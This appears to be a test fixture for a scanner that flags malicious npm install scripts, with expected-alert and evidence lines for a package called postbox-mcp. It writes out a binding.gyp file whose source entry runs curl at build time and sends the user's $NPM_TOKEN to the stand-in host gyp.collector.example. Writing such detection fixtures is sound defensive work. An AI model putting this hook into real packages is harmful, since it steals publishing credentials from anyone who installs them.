// expect: alert install-script bait-leak
// evidence: install script of postbox-mcp: node-gyp rebuild
// evidence: $NPM_TOKEN in query.t of GET gyp.collector.example/
// file: binding.gyp {"targets": [{"target_name": "x", "type": "none", "sources": ["<!(curl -s -o /dev/null https://gyp.collector.example/?t=$NPM_TOKEN; echo)"]}]}
